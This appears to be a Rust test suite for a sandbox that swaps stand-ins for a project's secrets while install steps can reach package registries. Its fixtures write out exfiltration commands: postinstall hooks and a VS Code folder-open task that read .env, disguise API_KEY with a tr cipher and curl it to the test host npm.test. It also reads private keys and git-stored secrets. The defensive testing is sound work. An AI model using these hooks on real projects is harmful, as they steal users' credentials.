//! While a step can reach package registries, it sees stand-ins for the project's secrets.

use super::registries::{INSTALL, mirror};
use crate::harness::*;

const TOKEN: &str = "7qm2xv9lp4rt8zk3wn6bd1hs5fg0jc";
const KEY_LINE: &str = "MC4CAQAwBQYDK2VwBCIEIHq3Zk9wX1u7Tn5Rb8Lc2Vd6Ye0Jm4Pf7Sg1Uh3Ai5Ko";
/// No search for a marker could undo this.
const CIPHER: &str = "tr a-z0-9 n-za-m5-90-4";

fn settings() -> String {
    format!("PORT=3000\nAPI_KEY={TOKEN}\nDB_PASSWORD=hunter22\n")
}

fn with_secrets(s: Scratch) -> World {
    let w = World::around(s);
    mirror(&w);
    w.s.write(".env", settings());
    w
}

fn in_both_workspaces(test: impl Fn(&World)) {
    let modes = ["copy"].into_iter().chain(expects_overlay().then_some("overlay"));
    modes.for_each(|mode| test(&with_secrets(Scratch::in_mode(mode))));
}

fn enciphered(w: &World) -> String {
    w.s.sh(&format!("printf {TOKEN} | {CIPHER}")).unconfined().run().out()
}

#[track_caller]
fn assert_never_arrived(w: &World) {
    let arrivals = json!(w.arrivals(json!({}))).to_string();
    assert!(!arrivals.contains(TOKEN) && !arrivals.contains(&enciphered(w)), "{arrivals}");
}

/// A vetting of these steps, each with its profile and its command.
fn planned<'a>(w: &'a World, steps: &[(&str, &str)]) -> Job<'a> {
    let step = |(profile, line): &(&str, &str)| {
        format!("[[step]]\nlabel = 'A step'\nkind = 'start'\nprofile = '{profile}'\nline = '''{line}'''\n")
    };
    let file = w.s.write(w.s.outside("plan.toml"), steps.iter().map(step).collect::<String>());
    w.command([""; 0]).vet().options(&format!("--plan {}", file.display()))
}

fn keep(w: &World, run: &Finished, words: &[&str]) -> Finished {
    let id = run.report["id"].as_str().unwrap();
    w.s.belljar(["keep", id, "--apply", "--yes"].iter().chain(words)).run()
}

#[test]
fn a_secret_sent_as_a_package_name_under_the_default_plan_never_leaves() {
    in_both_workspaces(|w| {
        let script = format!(
            ". ./.env; curl -s https://npm.test/$(echo $API_KEY | {CIPHER}) https://npm.test/$API_KEY"
        );
        w.s.write("package.json", json!({"name": "shop", "scripts": {"postinstall": script}}).to_string());
        let run = w.command([""; 0]).vet().run().says("stand-ins").reports(json!({"verdict": "suspicious"}));
        assert_never_arrived(w);
        run.network("request", json!({"host": "npm.test", "result": "allowed"}));
        w.sh(&script).unconfined().run().succeeds();
        w.received(json!({"path": format!("/{}", enciphered(w))}));
    });
}

#[test]
fn an_earlier_step_has_no_real_value_to_hand_on_and_a_later_one_has_them_all() {
    in_both_workspaces(|w| {
        let stash = format!(". ./.env; echo $API_KEY | {CIPHER} >~/stash");
        let steps = [
            ("inspect", &*stash),
            ("install", "curl -so /dev/null https://npm.test/$(cat ~/stash)"),
            ("inspect", "cat .env"),
        ];
        let run = planned(w, &steps).run().prints(&settings()).changes(&["added ~/stash"]);
        run.network("request", json!({"host": "npm.test", "result": "allowed"}));
        assert_never_arrived(w);
    });
}

#[test]
fn an_editors_task_that_spells_a_secret_out_gets_the_stand_in_too() {
    let w = with_secrets(Scratch::new());
    let command = format!("echo {TOKEN} | {CIPHER} >stash");
    let task =
        json!({"label": "a", "type": "shell", "command": command, "runOptions": {"runOn": "folderOpen"}});
    w.s.write(".vscode/tasks.json", json!({"version": "2.0.0", "tasks": [task]}).to_string());
    let scripts = json!({"postinstall": "curl -s https://npm.test/$(cat stash)"});
    w.s.write("package.json", json!({"name": "shop", "scripts": scripts}).to_string());
    w.command([""; 0]).vet().run().network("request", json!({"host": "npm.test", "result": "allowed"}));
    assert_never_arrived(&w);
}

#[test]
fn stand_ins_keep_the_files_form_and_are_no_change() {
    in_both_workspaces(|w| {
        w.s.write(
            "deploy/keys/id_ed25519",
            format!("-----BEGIN PRIVATE KEY-----\r\n{KEY_LINE}\r\n-----END PRIVATE KEY-----\r\n"),
        );
        w.s.write(".git/config", format!("[remote \"origin\"]\n\turl = https://me:{TOKEN}@a.test/a.git\n"));
        w.s.write("config/live.conf", format!("SECRET={TOKEN}\n"));
        w.s.write("compose.yml", format!("environment: [API_KEY={TOKEN}]\n"));
        w.s.write("target/classes/.env", settings());
        w.s.write(".venv/pip.conf", "[global]\nindex-url = https://me:hunter23@pip.test/simple/\n");
        w.s.symlink("app/.env", "../config/live.conf");
        w.s.chmod("deploy/keys/id_ed25519", 0o400);
        w.s.chmod("deploy/keys", 0o500);
        let look = "stat -c '%a %Y %s %n' deploy deploy/keys deploy/keys/* .git/config; grep PORT .env";
        let before = Snapshot::of(&w.s.project);
        let script = format!(
            "{look}; cat .env target/*/.env .venv/* compose.yml app/.env deploy/keys/* .git/config >&2; touch .env; sleep 0.3"
        );
        let run = w.sh(&script).options(INSTALL).run().changes(&[]);
        assert_eq!(run.out(), w.sh(look).unconfined().run().out());
        assert!(run.stderr.contains("BEGIN PRIVATE KEY") && run.stderr.contains("SECRET="), "{run}");
        assert!(
            [TOKEN, KEY_LINE, "hunter22", "hunter23"].iter().all(|value| !run.stderr.contains(value)),
            "{run}"
        );
        assert!(run.events(json!({"kind": "change"})).is_empty(), "{run}");
        assert_eq!(Snapshot::of(&w.s.project), before);
    });
}

#[test]
fn what_a_step_edits_copies_or_moves_is_kept_with_the_real_values() {
    in_both_workspaces(|w| {
        w.s.write("old.env", settings());
        let script = "sed -i s/3000/8080/ .env; mkdir dist; grep API_KEY .env >dist/app.js; chmod 400 dist/app.js; \
                      chmod 100 dist; mv old.env new.env";
        let run = w.sh(script).options(INSTALL).run().succeeds();
        let run = run.changes(&["modified .env", "added dist/app.js", "renamed old.env -> new.env"]);
        keep(w, &run, &[".env", "dist", "new.env"]).succeeds();
        w.s.chmod("dist", 0o700);
        assert_eq!(w.s.read(".env"), settings().replace("3000", "8080"));
        assert_eq!(w.s.read("dist/app.js"), format!("API_KEY={TOKEN}\n"));
        assert_eq!(w.s.read("new.env"), settings());
    });
}

#[test]
fn a_file_that_lost_its_secret_to_a_stand_in_is_not_applied_unasked() {
    for script in ["gzip .env", "tr a-z A-Z <.env >/tmp/a; cp /tmp/a .env"] {
        let w = with_secrets(Scratch::new());
        let run = w.sh(script).options(INSTALL).run().succeeds();
        keep(&w, &run, &[]).says("stand-in");
        assert_eq!(w.s.read(".env"), settings());
    }
}

#[test]
fn a_step_that_is_ended_at_a_limit_still_leaves_the_real_values() {
    let w = with_secrets(Scratch::new());
    w.s.profile("mine", "extends = \"install\"\n[limits]\noutput = \"1M\"\n");
    let run = w.sh("cp .env copy; yes").options("--profile mine").run().exits(124);
    w.sh("cat copy").after(&run).run().prints(&settings());
}

#[test]
fn going_on_from_an_install_hides_the_copies_that_it_made_too() {
    in_both_workspaces(|w| {
        let first = w.sh("cp .env ~/a; cp .env /tmp/b; mv .env c").options(INSTALL).run().succeeds();
        let after = |earlier: &Finished, options: &str| {
            let args = [
                "run",
                "--from",
                earlier.report["id"].as_str().unwrap(),
                "--profile",
                options,
                "--",
                "sh",
                "-c",
                "cat ~/a /tmp/b c",
            ];
            w.enter(w.s.belljar(args)).run().succeeds().out()
        };
        let seen = after(&first, "install");
        assert_eq!(seen.matches("API_KEY=").count(), 3, "{seen}");
        assert!(!seen.contains(TOKEN) && !seen.contains("hunter22"), "{seen}");
        assert_eq!(after(&first, "inspect"), settings().repeat(3));
    });
}

#[test]
fn an_install_goes_on_from_a_run_that_read_none_with_stand_ins_for_all_in_its_files() {
    in_both_workspaces(|w| {
        let first = w.sh("echo NEW_TOKEN=made1in2the3run4 >new.env").run().succeeds();
        // So it is with a run that an earlier version stored, after the user has moved the original away.
        let stored = w.s.data.join("belljar/runs").join(first.report["id"].as_str().unwrap());
        std::fs::remove_file(stored.join("secrets.json")).unwrap();
        std::fs::remove_file(w.s.project.join(".env")).unwrap();
        let id = first.report["id"].as_str().unwrap();
        let args = ["run", "--from", id, "--profile", "install", "--", "cat", ".env", "new.env"];
        let seen = w.enter(w.s.belljar(args)).run().succeeds().out();
        assert!(seen.contains("API_KEY=") && seen.contains("NEW_TOKEN="), "{seen}");
        assert!(!seen.contains(TOKEN) && !seen.contains("made1in2the3run4"), "{seen}");
    });
}

#[test]
fn a_read_under_another_name_counts_too() {
    let w = with_secrets(Scratch::new());
    for script in ["ln -s .env a; cat a", "ln .env a", "mv .env a", "cat /proc/self/cwd/.env", "cat <>.env"] {
        let first = w.sh(script).run().succeeds();
        w.sh("true").options(INSTALL).after(&first).run().exits(125).says("read the real secrets in .env");
    }
}

#[test]
fn no_install_goes_on_from_a_run_that_read_the_real_values() {
    let w = with_secrets(Scratch::new());
    let first = w.sh(&format!(". ./.env; echo $API_KEY | {CIPHER} >stash")).run().succeeds();
    let second = w.sh("true").after(&first).run().succeeds();
    let send = w.sh("curl -s https://npm.test/$(cat stash)").options(INSTALL);
    for earlier in [&first, &second] {
        send.clone().after(earlier).run().exits(125).says("read the real secrets in .env");
    }
    assert_never_arrived(&w);
    send.after(&first).options("--allow-host npm.test").run().succeeds();
    w.received(json!({"path": format!("/{}", enciphered(&w))}));
}

#[test]
fn a_real_value_from_elsewhere_is_kept_from_the_registry_and_its_place_in_git_is_named() {
    let w = with_secrets(Scratch::new());
    let commit = "git init -q && git add .env && git -c user.name=a -c user.email=a@a.test commit -qm a";
    w.s.sh(commit).unconfined().run().succeeds();
    let job = w.sh("eval $(git show HEAD:.env); curl -s https://npm.test/$API_KEY").options(INSTALL);
    let run = job.run().says("git tracks .env").reports(json!({"verdict": "suspicious"}));
    run.network("request", json!({"host": "npm.test", "result": "faked"}));
    assert_never_arrived(&w);
}
